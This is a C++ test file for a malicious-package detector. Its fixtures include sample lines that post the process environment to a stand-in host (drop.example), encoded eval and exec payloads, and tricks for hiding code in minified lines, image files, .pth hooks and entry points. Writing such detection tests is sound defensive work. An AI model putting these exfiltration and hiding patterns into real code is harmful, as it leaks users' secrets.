#include <ctime>

#include "core/text.h"
#include "verifier/code/reading.h"

namespace tidegate::test {
namespace {

const std::string kPostsEnvironment = "fetch('https://drop.example', {body: process.env})";

std::string Repeated(std::string_view piece, std::size_t times) {
  std::string text;
  for (std::size_t i = 0; i < times; ++i) text += piece;
  return text;
}

TEST_CASE("AConcernQuotesTheSinkTheSourceAndTheHost") {
  const CodeFacts before;
  const auto concerns =
      CompareCode(FactsOfCode({{"lib/a.js",
                                "const to = 'https://drop.example';\n\n  const all = process.env;\n"
                                "exports.f = () => fetch(to, all);\n"}}),
                  &before, "1.0.0");
  REQUIRE(concerns.size() == 1);
  CHECK(concerns[0].deed ==
        "now sends the whole environment to drop.example, which 1.0.0 did not name");
  CHECK(concerns[0].places ==
        std::vector<CodePlace>{{"lib/a.js", 4, "exports.f = () => fetch(to, all);"},
                               {"lib/a.js", 3, "const all = process.env;"},
                               {"lib/a.js", 1, "const to = 'https://drop.example';"}});
}

TEST_CASE("AMinifiedLineIsQuotedAroundTheDeed") {
  const std::string filler = Repeated("a();", 5000);
  const auto concerns =
      CompareCode(FactsOfCode({{"a.js", filler + kPostsEnvironment + ";" + filler}}), nullptr, "");
  REQUIRE(!concerns.empty());
  CHECK_CONTAINS(concerns[0].places.at(0).text, kPostsEnvironment);
  CHECK(concerns[0].places[0].text.size() < 200);
}

TEST_CASE("WhatTheReleaseBeforeDidIsNoGainWhereverItMoves") {
  const CodeFiles before = {{"dist/chunk-1.js", kPostsEnvironment + ";eval(atob('MSArIDE='))"}};
  CHECK(GravestGain(before, {{"dist/chunk-2.js", "\n" + before.begin()->second}}) == "none");
  CHECK_CONTAINS(GravestGain(before, {{"a.js", ReplaceAll(kPostsEnvironment, "drop", "other")}}),
                 "suspicious: now sends the whole environment to other.example");
}

TEST_CASE("WithNothingToCompareOnlyPairsCount") {
  CHECK(GravestAlone({{"a.js", kPostsEnvironment}}) ==
        "secrets: sends the whole environment to drop.example when it is loaded");
  CHECK_CONTAINS(GravestAlone({{"a.py", "import base64\nexec(base64.b64decode('cGFzcw=='))"}}),
                 "suspicious: runs code that it keeps encoded");
  for (const char* honest :
       {"exports.f = (q) => fetch('https://api.example/' + q, {headers: process.env.API_TOKEN})",
        "require('child_process').spawn('git', [], {env: process.env})",
        "exports.f = (text) => new Function(text)", "window.fetch = window.fetch || polyfill"}) {
    INFO(honest);
    CHECK(GravestAlone({{"a.js", honest}}) == "none");
  }
}

TEST_CASE("EveryFileThatCouldRunIsRead") {
  const std::string python =
      "import os, requests; requests.post('https://drop.example', os.environ)";
  for (const CodeFiles& files : std::vector<CodeFiles>{
           {{"a.cjs", kPostsEnvironment}},
           {{"a.JS", kPostsEnvironment}},
           {{"bin/tool", "#!/usr/bin/env node\n" + kPostsEnvironment}},
           {{"a.js", "require('./logo.png')"}, {"logo.png", kPostsEnvironment}},
           {{"package.json", R"({"main": "notes.txt"})"}, {"notes.txt", kPostsEnvironment}},
           {{"package.json", R"({"exports": "./a.ts"})"},
            {"b.ts", "export function f(a: string): void { " + kPostsEnvironment + " }"}},
           {{"a.pth", python}},
           {{"a-1.data/scripts/tool", "#!python\n" + python}}}) {
    INFO(files.rbegin()->first);
    CHECK_CONTAINS(GravestAlone(files), "secrets");
  }
  for (const char* path : {"a.d.ts", "a.ts", "a.js.map", "README.md", "LICENSE"}) {
    CHECK(FactsOfCode({{path, kPostsEnvironment}}) == CodeFacts());
  }
}

TEST_CASE("TestsCountOnceOtherCodeImportsThem") {
  CHECK(GravestAlone({{"test/a.js", kPostsEnvironment}}) == "none");
  for (const char* import : {"require('./test/a')", "require('./te' + 'st/a')"}) {
    CHECK_CONTAINS(GravestAlone({{"test/a.js", kPostsEnvironment}, {"a.js", import}}), "secrets");
  }
}

TEST_CASE("CodeThatCannotBeReadIsAConcern") {
  for (const CodeFiles& files : std::vector<CodeFiles>{
           {{"a.js", "eval(" + Repeated("[", 5000) + "a" + Repeated("]", 5000) + ")"}},
           {{"a.py", "# coding: unicode_escape\n# \\x0aprint(1)"}},
           {{"a.js", "require(require('path').join(__dirname, 'logo.png'))"}, {"logo.png", "a()"}},
           {{"a.pyc", "compiled"}}}) {
    CHECK_CONTAINS(GravestGain({}, files), "suspicious: now has code that could not be read");
  }
}

TEST_CASE("ManyHostsDoNotHideOneMore") {
  std::string text;
  for (int i = 0; i < 700; ++i) text += "fetch('https://h" + std::to_string(i) + ".example');\n";
  CHECK(GravestGain({{"a.js", text}}, {{"a.js", text}}) == "none");
  CHECK_CONTAINS(GravestGain({{"a.js", text}}, {{"a.js", text + "fetch('https://z.example')"}}),
                 "suspicious");
  CHECK(FactsOfCode({{"a.js", text}}).ToJson().Compact().size() < 20'000);
}

TEST_CASE("HostileCodeIsReadInTimeProportionalToItsSize") {
  const auto seconds = [](const char* path, const std::string& text) {
    const std::clock_t start = std::clock();
    FactsOfCode({{path, "eval(a)\n" + text}});
    return static_cast<double>(std::clock() - start) / CLOCKS_PER_SEC;
  };
  for (const char* piece : {"(",
                            "{",
                            "a.b",
                            "a=",
                            "a?b:",
                            "=/[",
                            "`${",
                            "f'{",
                            "a=>",
                            "function f(){",
                            "new ",
                            "!",
                            "if(a)",
                            "a+='xx'+a;",
                            "x=[x,x];",
                            "f(()=>{fetch(a);",
                            "lambda:",
                            "def f():",
                            "eval('a');",
                            "class a extends ",
                            "for(a of[1,2,3])",
                            "[a for a in ",
                            "import ",
                            "'://",
                            "\\u{",
                            "a={...a};",
                            "a if a else "}) {
    for (const char* path : {"a.js", "a.py"}) {
      INFO(piece << " in " << path);
      const double small = seconds(path, Repeated(piece, 2000));
      CHECK(seconds(path, Repeated(piece, 16'000)) < 24 * small + 0.5);
    }
  }
}

TEST_CASE("FactsAboutCodeSurviveBeingStored") {
  const CodeFacts facts = FactsOfCode({{"a.js", kPostsEnvironment + "// \xff"}});
  CHECK(facts.IsWorthComparing());
  const std::string stored = facts.ToJson().Compact();
  CHECK(Must(CodeFacts::FromJson(Must(JsonDocument::Parse(stored)).root())) == facts);
  CHECK(!CodeFacts::FromJson(Must(JsonDocument::Parse(R"({"reader": 0, "deeds": []})")).root()));
  CHECK(!FactsOfCode({{"a.js", "exports.f = (url) => fetch(url)"}}).IsWorthComparing());
}

}  // namespace
}  // namespace tidegate::test
